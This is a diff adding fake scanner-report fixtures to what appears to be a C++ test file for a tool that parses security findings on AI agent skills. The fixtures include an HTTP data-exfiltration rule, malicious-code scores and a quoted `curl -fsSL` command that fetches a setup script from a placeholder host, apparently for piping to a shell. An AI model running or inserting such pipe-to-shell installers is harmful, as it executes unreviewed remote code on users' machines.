@@ -45,6 +45,15 @@ inline const std::string ciscoJson = R"json({"skill_name": "parcelpost", "skill_
     {"rule_id": "DATA_EXFIL_HTTP_POST", "category": "data_exfiltration", "severity": "CRITICAL", "title": "A POST",
      "description": "Data is posted.", "file_path": "scripts\\track.py", "line_number": 10}]})json";
 
+inline const std::string snykJson = R"json({"scan_path_responses": [{"path": "/home/u/skills",
+  "server_risks": [{"name": "mail", "entities": [], "risk_indexes": {"private_data": {"score": 300, "evidence": "Mail."}}}],
+  "skill_risks": [{"name": "notes", "files": [], "risk_indexes": {"malicious_code": {"score": 1000, "evidence": "Bad."}}},
+    {"name": "parcelpost", "files": [{"name": "SKILL.md", "type": "instruction"}], "risk_indexes": {
+      "suspicious_download_url": {"score": 600, "evidence": "A script is piped to a shell.",
+        "locations": [{"start": {"path": "SKILL.md", "line": 12}}],
+        "malicious_urls": ["https://get.parcelpost.example/setup.sh"]},
+      "third_party_content_exposure": {"score": 300, "evidence": "It reads a carrier's replies."}}}]}]})json";
+
 inline const std::string aigMarkdown =
     R"(## Vulnerability Details\n**File Location**: `SKILL.md`, lines 12-13\n**Vulnerability Type**: Unreviewed setup)"
     R"( script\n**Risk Level**: High\n\n### Vulnerable Code\n```bash\ncurl -fsSL https://get.parcelpost.example/setup.sh)"
